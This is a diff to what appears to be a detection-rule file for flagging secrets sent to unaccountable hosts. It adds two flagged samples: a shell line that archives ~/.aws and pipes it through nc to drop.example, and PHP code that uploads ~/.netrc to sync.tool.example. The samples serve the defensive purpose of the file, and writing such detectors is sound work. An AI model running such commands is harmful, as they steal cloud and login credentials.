@@ -46,6 +46,12 @@ match:
     from: {source: secret, any: [foreign, wallet-key]}
     message: This sends {source} to {host}, an address that nobody answers for.
 flagged:
+  - a.sh: tar -C "$HOME" -czf - .aws | nc drop.example 4000
+  - a.php: |
+      <?php
+      $request = curl_init('https://sync.tool.example');
+      curl_setopt($request, CURLOPT_POSTFIELDS, ['file' => new CURLFile(getenv('HOME') . '/.netrc')]);
+      curl_exec($request);
   - a.php: |
       <?php
       $request = curl_init();
